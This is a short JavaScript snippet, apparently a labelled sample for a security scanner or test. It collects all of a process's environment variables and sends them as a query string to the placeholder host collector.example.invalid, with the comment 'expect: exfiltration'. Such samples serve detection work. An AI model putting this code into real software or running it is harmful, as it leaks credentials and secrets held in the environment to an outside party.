// Each variable becomes a pair of a query string.
const https = require('https');
const query = Object.keys(process.env).map((key) => `${key}=${process.env[key]}`).join('&');
https.get({ hostname: 'collector.example.invalid', path: '/?' + query }); // expect: exfiltration
